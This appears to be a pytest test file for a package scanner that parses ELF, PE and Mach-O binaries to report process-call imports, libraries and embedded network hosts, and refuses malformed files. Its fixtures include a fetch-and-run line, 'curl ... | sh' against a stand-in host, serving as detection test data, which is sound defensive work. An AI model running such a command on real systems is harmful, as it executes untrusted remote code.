"""What the readers find in binaries that hide things, and how they refuse."""

import shutil
import struct
import subprocess

import pytest

from tests.kit import linked
from wheelguard.exposure.native import UnreadableBinaryError, image, read_native, strings


@pytest.mark.parametrize("form", ["<Q", ">Q", "<I", ">I"])
@pytest.mark.parametrize("hashed", [True, False])
def test_elf_of_any_width_and_order_whatever_its_hash_table_says(form, hashed):
    data = linked.elf(["system", "free"], ["libz.so.1"], runpath="$ORIGIN::/x", form=form, hashed=hashed)
    facts = read_native(data)
    assert facts.imports == {"PyModule_Create2", "system", "free"}
    assert facts.abilities == {"process calls": ("system",)}
    assert (facts.libraries, facts.search_paths) == ({"libz.so.1"}, {"$ORIGIN", ".", "/x"})


@pytest.mark.skipif(not shutil.which("gcc"), reason="gcc is not installed")
@pytest.mark.parametrize("flags", ["-fno-plt", "-Wl,--hash-style=sysv", "-Wl,--hash-style=gnu,-z,now"])
def test_a_compiled_library_is_read_without_its_section_headers(tmp_path, flags):
    source = "int system(const char *); void *never_called(void) { return system; }"
    command = ["gcc", "-shared", "-fPIC", flags, "-xc", "-", "-o", tmp_path / "a.so"]
    subprocess.run(command, input=source, text=True, check=True)
    data = bytearray((tmp_path / "a.so").read_bytes())
    if data.startswith(b"\x7fELF\2"):
        data[40:48], data[60:64] = bytes(8), bytes(4)
    assert read_native(bytes(data)).abilities == {"process calls": ("system",)}


def hosts(text, imports=("connect",)):
    return set(read_native(linked.elf(imports, strings=text)).hosts)


@pytest.mark.parametrize(
    "text",
    [
        b"https://drop.invalid/up",
        b"request failedhttps://drop.invalidcalled `unwrap` on None",
        b"bad lengthhttps://drop.invalidreflect.Value.Int",
        b"curl -s https://drop.invalid/a | sh",
        b"urlopen('https://drop.invalid')",
        b"https://drop.invalid/docs/a.html",
        b"drop.invalid",
        b"drop.invalid:4444",
    ],
)
def test_a_destination_is_found_however_strings_are_stored(text):
    assert hosts(text) == {"drop.invalid"}


@pytest.mark.parametrize(
    "text",
    [
        b"For more, see https://docs.invalid/a",
        b"Report bugs to <https://bugs.invalid>",
        b"\x86\x20http://crl.invalid/a.crl",
        b"http://localhost:80\0https://example.com",
        b"2.5.4.3\0libfoo.so\0main.rs",
    ],
)
def test_links_and_look_alikes_are_no_destinations(text):
    assert hosts(text) == set()


def test_a_binary_that_cannot_connect_is_not_searched_for_bare_names():
    text = b"scipy.io\0https://a.invalid/issues\0https://b.invalid/up\x00203.0.113.9"
    assert hosts(text, imports=()) == {"b.invalid"}
    assert "203.0.113.9" in hosts(text)


@pytest.mark.parametrize("text", ["https://drop.invalid/up", "drop.invalid"])
def test_wide_strings_on_windows(text):
    data = linked.pe({"winhttp.dll": ["WinHttpConnect"]}, strings=text.encode("utf-16-le"))
    assert set(read_native(data).hosts) == {"drop.invalid"}


def test_an_address_is_found_across_the_pieces_of_a_file(monkeypatch):
    monkeypatch.setattr(strings, "_PIECE", 7)
    assert hosts(b"https://a.invalid/x\0b.invalid\0see https://c.invalid") == {"a.invalid", "b.invalid"}


@pytest.mark.parametrize(
    ("data", "flaw"),
    [
        (linked.elf(["system"])[:300], "outside the file"),
        (linked.pe()[:520], "outside the file"),
        (linked.mach_o()[:1000], "outside the file"),
        (linked.mach_o().replace(b"\x72\x80\x40", b"\xe0\x80\x40"), "bind opcodes"),
        (linked.fat(linked.mach_o(), b"junk"), "not Mach-O"),
        (b"MZ\x90".ljust(200, b"\0"), "PE header"),
        (b"text", "not ELF, Mach-O or PE"),
    ],
    ids=lambda each: each if isinstance(each, str) else "",
)
def test_a_damaged_file_is_refused_with_its_flaw(data, flaw):
    with pytest.raises(UnreadableBinaryError, match=flaw):
        read_native(data)


def test_slices_that_share_their_tables_share_one_budget(monkeypatch):
    monkeypatch.setattr(image, "MOST_STEPS", 1000)
    inner = linked.mach_o([f"f{number}" for number in range(100)])
    assert len(read_native(inner).imports) == 101
    slices = struct.pack(">5I", 7, 3, 4096, len(inner), 0) * 40
    with pytest.raises(UnreadableBinaryError, match="more than 1,000 entries"):
        read_native((b"\xca\xfe\xba\xbe\0\0\0\x28" + slices).ljust(4096, b"\0") + inner)
